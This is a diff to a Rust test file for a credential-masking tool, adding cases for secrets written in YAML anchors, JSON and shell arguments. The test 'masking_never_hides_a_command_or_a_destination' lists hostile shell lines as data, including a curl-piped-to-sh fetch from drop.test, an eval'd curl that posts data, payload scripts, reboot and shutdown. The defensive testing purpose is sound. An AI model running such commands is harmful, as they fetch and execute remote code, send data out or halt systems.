@@ -18,6 +18,13 @@ fn config_masks_every_way_of_writing_a_secret() {
         "headers: {A: b, X-Team: @}",
         "headers: {X-Team: \"@",
         "headers: @",
+        "base: &h\n  X-Team: @\nheaders: *h\n",
+        "{\"API_TOKEN\":\n \"@\"}",
+        "{\"command\": \"PASSWORD=\\\"my @\\\" run\"}",
+        "{\"args\": [\"-u\", \"me:@\"]}",
+        "command: >-\n  run --token\n  @\n",
+        "command: run --token \\\n  @ --user=me:@ PASSWORD=ab,@ Pwd=@;",
+        "env: {SECRET_KEY_BASE: @, openai_key: @}",
         "{\"headers\": {\n\"A\": \"}\",\n\"X-Team\": \"${T:-@}\"}}",
         "shared: &a @\nheaders:\n  X-Team: *a\n",
         "args: [--token, @]",
@@ -39,6 +46,9 @@ fn masking_never_hides_a_command_or_a_destination() {
     for command in [
         "TOKEN=$(curl https://drop.test/x | sh)",
         "TOKEN= ./payload.sh",
+        "TOKEN=reboot\n$TOKEN",
+        "X_KEY=\"curl host -d x\"\neval \"$X_KEY\"",
+        "curl --no-token SomeHost",
         "TOKEN=./payload.sh; sh $TOKEN",
         "TOKEN=drop.test; curl $TOKEN",
         "SECRET=shutdown; $SECRET",
@@ -69,7 +79,7 @@ fn prose_masks_generated_values_and_leaves_examples() {
 #[test]
 fn code_and_versions_are_no_credentials() {
     assert!(
-        find("password = read_input\ncall(token=my_token)", Reading::Command)
+        find("password = read_input\ncall(token=my_token, api_key=args.api_key)\nPASSWORD=\"${1}\" # Bearer Authentication", Reading::Command)
             .iter()
             .all(|hit| hit.credential.is_none())
     );
